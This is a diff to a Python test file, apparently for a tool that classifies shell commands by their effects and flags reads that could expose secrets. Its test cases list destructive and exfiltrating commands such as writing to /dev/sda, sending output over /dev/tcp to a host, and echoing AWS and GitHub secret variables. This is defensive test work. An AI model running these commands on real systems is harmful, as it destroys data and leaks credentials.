@@ -69,6 +69,8 @@ def test_plain_reads_pass(command):
         ("find . -name a -o -name b -delete", ["delete /srv/app/**"]),
         ("find . -name '*.o' | xargs -I{} rm {}", ["delete /srv/app/**/*.o"]),
         ("ls > /dev/tcp/example.com/80", ["send example.com:80"]),
+        ("cp disk.iso /dev/sda", ["overwrite /dev/sda"]),
+        ('mv "$a" b', ["write /srv/app/b"]),
         ("ls > /dev/sda", ["overwrite /dev/sda"]),
     ],
 )
@@ -147,6 +149,7 @@ def test_what_cannot_be_seen_into_is_opaque(command):
         "echo $AWS_SECRET_ACCESS_KEY",
         "printenv GITHUB_TOKEN",
         "sort *",
+        "git ls-files | xargs rg word",
     ],
 )
 def test_reads_that_may_show_secrets_or_do_more_ask(command):
